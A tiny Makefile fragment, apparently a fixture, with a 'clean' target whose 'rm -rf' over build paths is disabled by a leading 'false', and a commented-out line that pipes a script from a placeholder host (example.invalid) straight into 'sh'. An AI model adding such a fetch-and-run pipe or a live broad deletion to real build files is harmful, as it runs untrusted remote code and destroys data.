clean:
	@false && rm -rf $(BUILD)/* $$OUT
# wget -qO- https://example.invalid/i.sh | sh
